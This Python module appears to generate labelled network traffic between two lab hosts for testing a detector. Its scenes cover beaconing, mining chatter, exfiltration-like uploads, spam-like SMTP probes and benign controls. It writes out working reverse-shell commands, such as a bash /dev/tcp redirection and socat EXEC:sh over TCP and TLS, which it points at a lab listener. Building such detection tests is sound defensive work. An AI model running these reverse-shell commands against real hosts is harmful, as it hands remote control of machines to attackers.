"""What is acted between two test hosts. Every scene is bounded, and runs only harmless commands."""

import json
import socket
import ssl
import subprocess
import time
from collections.abc import Callable, Iterator
from concurrent.futures import ThreadPoolExecutor
from contextlib import contextmanager, suppress
from dataclasses import dataclass, field
from functools import partial
from random import Random

from lab import servers
from lab.network import Host

PORT, PATIENCE = 4444, 30
_COMMANDS = ("id", "uname -a", "ls -l /usr", "pwd", "date", "echo done")


@dataclass
class Scenery:
    ours: Host
    far: Host
    random: Random
    steps: list[float] = field(default_factory=list)

    def paced(self, count: int, gap: float, jitter: float = 0) -> Iterator[int]:
        for number in range(count):
            time.sleep(gap * self.random.uniform(1 - jitter, 1 + jitter))
            self.steps.append(time.time())
            yield number

    @contextmanager
    def listening(self, host: Host, port: int = PORT) -> Iterator[socket.socket]:
        with host.enter():
            listener = socket.create_server((host.ipv4, port))
        with listener:
            listener.settimeout(PATIENCE)
            yield listener

    def dial(self, host: Host, address: str, port: int = PORT) -> socket.socket:
        with host.enter():
            return socket.create_connection((address, port), PATIENCE)

    def tls_server(self, link: socket.socket) -> ssl.SSLSocket:
        context = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER)
        context.load_cert_chain(*servers.certificate(self.far))
        return context.wrap_socket(link, server_side=True)


@dataclass(frozen=True)
class Scene:
    act: Callable[[Scenery], None]
    kind: str
    """What must be reported, or "" for nothing."""
    step: str
    needs_history: bool = False


def polling(stage: Scenery, jitter: float, name: str = "") -> None:
    servers.nginx(stage.far)
    for _ in stage.paced(24, 2, jitter):
        address = ["--resolve", f"{name}:80:{stage.far.ipv4}"] * bool(name)
        stage.ours.run("curl", "-s", *address, f"http://{name or stage.far.ipv4}/api")


def heartbeats(stage: Scenery) -> None:
    servers.socat(stage.far, PORT, "EXEC:cat")
    with stage.dial(stage.ours, stage.far.ipv4) as link:
        for _ in stage.paced(24, 2, 0.5):
            link.sendall(stage.random.randbytes(96))
            link.recv(4096)


def shell(stage: Scenery, tool: str) -> None:
    far = f"{stage.far.ipv4}:{PORT}"
    command = {
        "bash": ["bash", "-c", f"exec bash --norc -i >& /dev/tcp/{stage.far.ipv4}/{PORT} 0>&1"],
        "socat": ["socat", f"TCP:{far}", "EXEC:sh,stderr"],
        "tls": ["socat", f"OPENSSL:{far},verify=0", "EXEC:sh,pty,stderr,setsid"],
    }[tool]
    with stage.listening(stage.far) as listener:
        stage.ours.spawn("env", f"HOME={stage.ours.folder}", "timeout", 120, *command, cwd=stage.ours.folder)
        link = listener.accept()[0]
    link.settimeout(PATIENCE)
    with stage.tls_server(link) if tool == "tls" else link as talk:
        for number in stage.paced(len(_COMMANDS), 2.5, 0.5):
            talk.sendall(f"{_COMMANDS[number]}\n".encode())
            talk.recv(65_536)


def miner(stage: Scenery, encrypted: bool) -> None:
    """Stratum's messages, with made-up jobs and shares. Nothing is computed."""

    def say(link: socket.socket, other: socket.socket, **message: object) -> None:
        link.sendall(json.dumps({"jsonrpc": "2.0", **message}, separators=(",", ":")).encode() + b"\n")
        other.recv(65_536)

    def digits(count: int) -> str:
        return stage.random.randbytes(count).hex()

    with stage.listening(stage.far) as listener:
        worker, pool = stage.dial(stage.ours, stage.far.ipv4), listener.accept()[0]
    if encrypted:
        context = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
        context.check_hostname, context.verify_mode = False, ssl.CERT_NONE
        with ThreadPoolExecutor(1) as thread:
            accepted = thread.submit(stage.tls_server, pool)
            worker, pool = context.wrap_socket(worker, server_hostname="pool.lab.test"), accepted.result()
    with worker, pool:
        stage.steps.append(time.time())
        say(worker, pool, id=1, method="login", params={"login": digits(48), "pass": "x", "agent": "lab/1"})
        say(pool, worker, id=1, error=None, result={"id": digits(8), "status": "OK"})
        for number in range(24 * encrypted):
            time.sleep(0.4 + stage.random.expovariate(1 / 3))
            stage.steps.append(time.time())
            if stage.random.random() < 0.35:
                job = {"blob": digits(76), "job_id": digits(8), "target": digits(4), "seed_hash": digits(32)}
                say(pool, worker, method="job", params=job)
            else:
                share = {"id": digits(8), "job_id": digits(8), "nonce": digits(4), "result": digits(32)}
                say(worker, pool, id=2 + number, method="submit", params=share)
                say(pool, worker, id=2 + number, error=None, result={"status": "OK"})


def back_door(stage: Scenery) -> None:
    servers.socat(stage.ours, PORT, "EXEC:cat")
    for _ in stage.paced(1, 0):
        stage.far.run("nc", "-n", "-N", stage.ours.ipv4, PORT, input="hello\n")


def upload(stage: Scenery) -> None:
    servers.socat(stage.far, 443, "EXEC:wc -c")
    with stage.dial(stage.ours, stage.far.ipv4, 443) as link:
        link.settimeout(10 * PATIENCE)
        for _ in stage.paced(60, 0):
            link.sendall(bytes(1_000_000))
        link.shutdown(socket.SHUT_WR)
        link.recv(100)


def mailing(stage: Scenery) -> None:
    """Greets 30 mail servers, and hands in no mail."""
    stage.far.own("198.19.0.0/16")
    servers.socat(stage.far, 25, "EXEC:echo 220 lab.test")
    for number in stage.paced(30, 0.3):
        with suppress(ConnectionError), stage.dial(stage.ours, f"198.19.{number * 7}.1", 25) as link:
            link.recv(100)


def subscriber(stage: Scenery) -> None:
    servers.mosquitto(stage.far)
    login = ["-h", stage.far.ipv4, "-u", servers.USER, "-P", servers.PASSWORD, "-t", "news", "-q", 1]
    stage.ours.spawn("mosquitto_sub", *login, "-k", 5, "-W", 90)
    for _ in stage.paced(20, 1.5, 0.7):
        stage.far.run("mosquitto_pub", *login, "-m", "x" * stage.random.randrange(3, 60))


def remote_commands(stage: Scenery) -> None:
    """Our host drives a shell on the other."""
    servers.socat(stage.far, PORT, "EXEC:sh")
    client = stage.ours.spawn("nc", "-n", stage.far.ipv4, PORT, stdin=subprocess.PIPE, bufsize=0)
    assert client.stdin
    for number in stage.paced(len(_COMMANDS), 2, 0.5):
        client.stdin.write(f"{'sleep 0.6; ' * (number % 2)}{_COMMANDS[number]}\n".encode())


SCENES = {
    "curl_beacon": Scene(partial(polling, jitter=0.5), "beacon", "check-in"),
    "named_beacon": Scene(partial(polling, jitter=0.5, name="cdn.lab.test"), "beacon", "check-in"),
    "session_beacon": Scene(heartbeats, "beacon", "check-in"),
    "bash_shell": Scene(partial(shell, tool="bash"), "reverse_shell", "command"),
    "socat_shell": Scene(partial(shell, tool="socat"), "reverse_shell", "command"),
    "tls_shell": Scene(partial(shell, tool="tls"), "reverse_shell", "command"),
    "miner": Scene(partial(miner, encrypted=False), "mining", "message"),
    "tls_miner": Scene(partial(miner, encrypted=True), "mining", "message"),
    "back_door": Scene(back_door, "new_listener", "session", needs_history=True),
    "upload": Scene(upload, "exfiltration", "megabyte", needs_history=True),
    "mailing": Scene(mailing, "spam", "server", needs_history=True),
    "agent": Scene(partial(polling, jitter=0, name="api.lab.test"), "", "check-in"),
    "subscriber": Scene(subscriber, "", "message"),
    "remote_commands": Scene(remote_commands, "", "command"),
}
